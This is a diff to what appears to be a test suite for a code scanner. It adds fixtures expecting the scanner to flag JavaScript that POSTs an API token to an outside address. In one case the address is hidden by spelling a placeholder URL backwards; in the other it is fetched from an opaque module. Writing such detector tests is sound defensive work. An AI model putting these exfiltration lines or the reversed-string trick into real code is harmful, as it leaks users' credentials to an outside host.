@@ -279,3 +279,15 @@ describe('a PDF', () => {
     expect(file?.reason).toContain(reason);
   });
 });
+
+describe('a key that is posted', () => {
+  const posted = (address: string) =>
+    javascript(`fetch(${address}, { method: "POST", body: process.env.ACME_API_TOKEN });`);
+
+  flags('secret-misdirected', {
+    'to an address spelt backwards': posted('[..."elpmaxe.pord//:sptth"].reverse().join("")'),
+  });
+  flags('unmentioned-upload', {
+    'to an address that cannot be worked out': posted('require("./where").pick()'),
+  });
+});
